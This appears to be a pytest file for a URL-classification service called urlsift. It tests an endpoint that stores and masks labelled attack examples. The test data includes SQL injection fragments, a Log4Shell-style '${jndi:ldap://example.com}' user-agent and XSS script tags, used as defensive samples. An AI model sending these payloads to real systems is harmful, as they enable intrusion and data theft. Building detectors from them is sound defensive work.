import json

import pytest

from urlsift.service.storage.redis.training.labels import LabelStore


def report(api, *urls):
    response = api.post(
        "/attacks", content=json.dumps({"urls": urls}), headers={"Content-Type": "application/json"}
    )
    return response.raise_for_status().json()


def listed(api, **params):
    return [item["url"] for item in api.get("/attacks", params=params).json()["items"]]


def test_attacks_are_added_once_listed_and_removed(api):
    report(api, "/item?id=1'--")
    counts = report(api, "/item?id=1'--", {"url": "/", "user_agent": "${jndi:ldap://example.com}"})
    assert counts == {"added": 1, "known": 1, "dropped": 0, "total": 2}

    [item] = api.get("/attacks", params={"text": "ITEM"}).json()["items"]
    assert api.delete(f"/attacks/{item['id']}").status_code == 204
    assert api.delete(f"/attacks/{item['id']}").status_code == 404
    [left] = api.get("/attacks").json()["items"]
    assert (left["user_agent"], left["by"]) == ("${jndi:ldap://example.com}", "admin")


def test_the_list_is_paged_newest_first(api):
    for number in range(5):
        report(api, f"/item?id={number}'")

    assert listed(api, k=2, offset=1) == ["/item?id=3'", "/item?id=2'"]
    assert listed(api, k=2, offset=4, text="item") == ["/item?id=0'"]


def test_secrets_are_masked_before_they_are_stored(api, redis_client, keys):
    url = "/login?user=ann&password=demoSecret91&next=%3Cscript%3Ealert(1)"
    header = "https://example.com/?token=demoSecret91"
    report(api, {"url": url, "referer": header, "user_agent": f"app/1.0 (+{header})"})

    [stored] = LabelStore(redis_client, keys).table().to_pylist()
    assert b"%3Cscript%3E" in stored["url"]
    assert "demoSecret91" not in repr(stored)


@pytest.mark.parametrize("password", ["demoSecret91' or 1=1--", "demo'Secret;91<"])
def test_a_label_whose_guilty_field_is_masked_is_dropped(api, password):
    counts = report(api, f"/login?user=ann&password={password}")

    assert (counts["dropped"], counts["total"]) == (1, 0)


def test_an_attack_that_the_model_does_not_know_yet_is_kept(api):
    assert report(api, "/report?mode=zebra", "/report?mode=zebra~9&token=abcdef")["added"] == 2


def test_any_bytes_can_be_reported_and_listed(api):
    report(api, "/a?b=\udcff\x00%")

    assert listed(api) == ["/a?b=%FF\x00%"]
    assert report(api)["total"] == 1


@pytest.mark.parametrize(
    ("body", "field"),
    [({}, "urls"), ({"urls": ["/", 7]}, "urls[1]"), ({"urls": ["x" * 70_000]}, "urls[0]")],
)
def test_a_malformed_report_names_the_field_and_stores_nothing(api, body, field):
    response = api.post("/attacks", json=body)

    assert response.status_code == 422
    assert response.json()["detail"].startswith(f"{field}:")
    assert listed(api) == []


def test_removing_them_all_must_be_spelled_out(api):
    report(api, "/a'", "/b'")

    assert api.delete("/attacks").status_code == 422
    assert api.delete("/attacks", params={"all": "true"}).json() == {"removed": 2}


def test_an_ingest_token_cannot_touch_labels(api):
    token = api.post("/tokens", json={"name": "shipper", "role": "ingest"}).json()["token"]
    api.headers["Authorization"] = f"Bearer {token}"

    assert api.post("/attacks", json={"urls": ["/"]}).status_code == 403
    assert api.get("/attacks").status_code == 403
    assert api.delete("/attacks/0123456789abcdef").status_code == 403


def test_whatever_can_be_scored_can_be_reported_and_explained(api):
    url, headers = b"/q?a=<script>\xff\x01</script>", {"Content-Type": "application/json"}
    assert api.post("/attacks", content=b'{"urls": ["%s"]}' % url, headers=headers).json()["added"]
    assert api.post("/explain", content=b'{"url": "%s"}' % url, headers=headers).json()["malicious"]


def test_millions_of_values_are_refused_before_they_are_parsed(api):
    body = b'{"urls": [%s0]}' % (b"[]," * 2_000_000)
    headers = {"Content-Type": "application/json"}
    answer = api.post("/attacks", content=body, headers=headers)
    assert (answer.status_code, "more than the 10,000" in answer.text) == (422, True)
    for path in ("/explain", "/review/verdicts", "/session"):
        assert api.post(path, content=body, headers=headers).status_code == 413
